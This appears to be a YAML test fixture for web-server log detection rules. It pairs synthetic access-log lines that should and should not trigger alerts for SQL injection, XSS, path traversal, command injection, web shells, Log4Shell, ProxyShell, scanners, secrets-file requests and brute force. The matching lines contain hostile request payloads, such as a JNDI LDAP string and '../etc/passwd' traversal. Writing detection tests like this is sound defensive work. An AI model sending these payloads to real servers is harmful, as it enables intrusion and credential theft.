SQL injection attempt:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /item?id=1%20UNION%20SELECT%20null HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /item?id=a%27+union+select+password HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /item?id=a+union+select+version() HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /item?id=a+union+select+name+from+users HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /search?q=european+union+select+committee HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /search?q=union+select+committee&page=2 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /search?q=european+union+selection HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Cross-site scripting attempt:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /search?q=%3Cscript%3Ealert(1)%3C/script%3E HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /js/script.js HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Path traversal attempt:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /view?file=..%2f..%2f..%2fetc%2fpasswd HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /view?file=report..pdf HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Command injection attempt:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /ping?host=192.0.2.1;cat%20/proc/version HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /ping?host=192.0.2.1;count=3 HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Web shell answered a command:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /uploads/a.php?cmd=whoami HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /uploads/a.php?cmd=whoami HTTP/1.1" 404 512 "-" "Mozilla/5.0"'}
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /shop.php?cmd=identify HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Well-known web shell's file served:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "POST /wp-content/uploads/2026/a.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "POST /wp-content/uploads/2026/a.php HTTP/1.1" 404 512 "-" "Mozilla/5.0"'}
Log4Shell attempt:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /?q=%24%7Bjndi:ldap://example.com/a%7D HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET / HTTP/1.1" 200 512 "-" "${jndi:ldap://example.com/a}"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /docs/jndi.html HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Exchange exploit attempt (ProxyShell):
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "POST /autodiscover/autodiscover.json?@example.com/powershell/ HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /autodiscover/autodiscover.json?Email=ann@example.com&Protocol=ActiveSync HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Web vulnerability scanner:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET / HTTP/1.1" 200 512 "-" "sqlmap/1.8"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /sqlmap.html HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
Secrets file requested:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /.env HTTP/1.1" 404 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /environment HTTP/1.1" 404 512 "-" "Mozilla/5.0"'}
Secrets file served:
  match:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /.git/config HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /.git/config HTTP/1.1" 403 512 "-" "Mozilla/5.0"'}
Search for hidden pages:
  match:
    - - {times: 50, line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /page{n} HTTP/1.1" 404 512 "-" "Mozilla/5.0"'}
  miss:
    - - {times: 50, line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /favicon.ico HTTP/1.1" 404 512 "-" "Mozilla/5.0"'}
Password guessing against a web login:
  match:
    - - {times: 30, line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "POST /wp-login.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
  miss:
    - - {times: 30, line: '203.0.113.9 - - [14/Mar/2026:{clock} +0000] "GET /wp-login.php HTTP/1.1" 200 512 "-" "Mozilla/5.0"'}
